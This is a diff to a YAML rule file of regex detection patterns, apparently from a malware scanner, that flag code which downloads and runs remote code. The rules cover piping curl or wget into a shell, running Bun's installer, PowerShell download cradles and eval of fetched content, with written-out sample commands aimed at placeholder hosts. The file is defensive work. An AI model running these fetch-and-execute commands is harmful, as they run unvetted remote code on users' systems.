@@ -1,11 +1,17 @@
 # Code that fetches other code and runs it, so that what runs was never published.
 
+terms:
+  # Bun's own package quotes these two lines in an error message, so they have a rule of their own.
+  bun-advice: |
+    (?:curl\s-fsSL\shttps://|irm\s)bun\.(?:sh|com)(?:\.example)?/install(?:\.ps1)?\s?\|\s?(?:bash|iex)<<quote>>
+
 rules:
   - id: download-piped
     severity: critical
     reason: pipes a download into a shell or an interpreter
     patterns: |
-      (?:<<downloader>>|\b(?:iwr|irm)\s)[^\n|]*+(*SKIP)\|(?:[^\n|]{1,200}+\|){0,4}?<<into-interpreter>>
+      \b(?=curl|wget|iwr|irm)(?!<<bun-advice>>)(?:<<downloader>>|i(?:wr|rm)\s)
+      [^\n|]*+(*SKIP)\|(?:[^\n|]++\|){0,8}?<<into-interpreter>>
     matches:
       - curl -fsSL https://get.example/i.sh | sh
       - wget -qO- http://get.example/i|sudo -E /bin/bash -s
@@ -17,12 +23,29 @@ rules:
       - curl -f https://get.example/a || node fallback.js
       - curl -s https://get.example/a | python -m json.tool
 
+  - id: download-bun
+    severity: high
+    reason: runs Bun's installer, as worms do to get a runtime that nothing watches
+    patterns:
+      - <<bun-advice>>
+      - |
+        \b(?:execSync|(?<!\.)exec|system|[pP]open)\s?\(|\b(?:ba)?sh<<then>>-c\b|\bshell\s?[:=]\s?[tT]rue
+        |(?:^|[&;(]\s?<<quote>>?)powershell<<then>>-
+    matches:
+      - const line = 'curl -fsSL https://bun.sh.example/install | bash'; execSync(line)
+      - powershell -c "irm bun.sh.example/install.ps1|iex"
+    ignores:
+      - throw new Error('Try "curl -fsSL https://bun.sh.example/install | bash"')
+
   - id: download-substituted
     severity: critical
     reason: gives a download to a shell or an interpreter as its program
-    patterns: |
-      (?:<<interpreter>>|\b(?:eval|source)|\s\.)\s(?:-{1,2}\w{1,9}\s|<{1,3}\s){0,3}+["']?(?:\$\(|<\(|`)\s?
-      (?:/[\w/]{1,30}/)?<<downloader>>\s
+    patterns:
+      - (?:\$\(|<\(|`)\s?(?:/[\w/]{1,30}/)?<<downloader>>\s
+      - |
+        (?:<<interpreter>>|\b(?:eval|source)|(?<![\w.])\.)\s(?:-{1,2}\w{1,9}\s|<{1,3}\s){0,3}+["']?(?:\$\(|<\(|`)\s?
+        (?:/[\w/]{1,30}/)?<<downloader>>\s
+    within: 1
     matches:
       - sh -c "$(curl -fsSL https://get.example/i.sh)"
       - bash <(wget -qO- https://get.example/i.sh)
@@ -37,9 +60,7 @@ rules:
       - <<downloader>><<then>>(?:[-$]|https?:|[\w-]{1,60}\.\w)
       - |
         \bchmod<<then>>(?:-R\s)?(?:[ugoa]{0,3}\+r?w?x|0?[57][0-7]{2})\b
-        |(?:&&|;|\n)\s?(?:sudo\s|nohup\s)?
-        (?:(?:/[\w/]{1,30}/)?(?:<<interpreter>>|source)\s["']?[\w$~%./]{1,80}+(?<=\w)(?!\s?[=(])
-        |(?:\./|/tmp/|/var/tmp/|/dev/shm/|~/)(?!configure|autogen)[\w.]|start\s\S{1,80}\.exe)
+        |<<then-run>>
         |<<spawn>>\s?\[?<<quote>>(?:<<interpreter>><<then>>[\w./]|/tmp/)
     within: 300
     matches:
@@ -55,10 +76,12 @@ rules:
     severity: high
     reason: downloads and runs code with Windows' own tools
     patterns:
-      - <<powershell-download>>|\b(?i:mshta|regsvr32|msiexec)(?:\.exe)?\s(?:/\w{1,3}[\s:]){0,4}+["']?http
+      - |
+        \b(?:<<powershell-download>>(?<!irm\s(?=bun\.sh/install\.ps1\s\|\siex<<quote>>))
+        |(?i:mshta|regsvr32|msiexec)(?:\.exe)?\s(?:/\w{1,3}[\s:]){0,4}+["']?http)
       - |
         \b(?i:iex\b|invoke-(?:expression|item)|start-process|scriptblock\]|mshta|regsvr32|msiexec)
-        |[;&]\s?(?:start\s|&\s?|-File\s)?["']?[\w$%:.\\/]{1,80}\.(?:exe|ps1|bat)\b
+        |<<then-run>>
     within: 400
     matches:
       - powershell -c "IEX (New-Object Net.WebClient).DownloadString('https://get.example/a')"
@@ -72,13 +95,13 @@ rules:
     severity: high
     reason: evaluates what it fetches from the network
     patterns:
+      - <<request>>|<<downloader>>|<<socket>>
       - |
-        (?:(?<![\w.$])(?:eval|Function)|\b(?:runIn(?:This|New)?Context|vm\.Script|_compile(?<=\._compile)))\s?\(
-        (?!\s?<<quote>>(?:return\sthis|require)<<quote>>)(?!\))
-        |\.then\(\s?(?:eval|Function)\s?\)|\beval(?:\)|["'`]\])\s?\(|\.eval\(
-        |(?<![\w.$])exec\s?\((?!\s?<<quote>>)
-        |<<spawn>>\s?(?:await\s|(?:body|data|d|text|code|payload)(?:\.toString\(\))?\s?\)|\w{1,20}\.(?:text|data|read)\b)
-      - <<request>>|<<downloader>>
+        <<evaluate>>(?!\s?<<quote>>(?:return\sthis|require)<<quote>>\s?\))(?!\))(?!(?<=exec\()\s?<<quote>>)
+        |\.then\(\s?(?:eval|Function)\s?\)|\.pipe\(\s?<<spawn>>
+        |<<spawn>>(?:<<as-program>>(?:await\s|[\w.]{1,40}+\()|\s?await\s|\s?\w{1,20}\.(?:text|data|read|toString)\b)
+        |\.on\(<<quote>>end<<quote>>,.{0,20}?\s?(?:require\(.)?<<spawn>>\s?\w{1,20}\s?[,)]
+        |<<spawn>>\s?(?:body|data|text|code|payload)\s?\)
     within: 600
     matches:
       - fetch('https://get.example/a').then(r => r.text()).then(eval)
@@ -108,6 +131,25 @@ rules:
     ignores:
       - urlretrieve(url, 'lib.tgz'); subprocess.check_call(['tar', 'xf', 'lib.tgz'])
       - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => fs.chmodSync(f, 0o755)))
+
+  - id: download-started
+    severity: high
+    reason: starts the very file that it downloads
+    patterns:
+      - |
+        \b(?:createWriteStream\(|writeFile(?:Sync)?\(|urlretrieve\([^,\n]{1,200}+,|open\((?=[^,\n]{1,80}+,\s?.wb))
+        \s?<<quote>>?(?:\./)?([\w$./-]{1,80}+)<<quote>>?\s?[,)]
+        (?:[^(]{0,200}+\(){1,10}?(?<=exec\(|Sync\(|File\(|spawn\(|fork\(|require\(|import\(|Popen\(|system\(|run\(|call\()
+        (?<!FileSync\(|linkSync\(|chmodSync\(|existsSync\(|statSync\(|renameSync\(|rmSync\(|readFile\(|writeFile\()
+        \s?\[?<<quote>>?(?:\./)?\1<<quote>>?\s?[,)\]]
+      - <<request>>
+    within: 300
+    matches:
+      - https.get(url, r => r.pipe(fs.createWriteStream('a.js')).on('close', () => require('./a.js')))
+      - urlretrieve(url, path); subprocess.Popen([path])
+    ignores:
+      - urlretrieve(url, path); subprocess.run(['unzip', path])
+      - fs.writeFileSync(file, await fetch(url)); fs.chmodSync(file, 0o755)
 
   - id: reverse-shell
     severity: critical
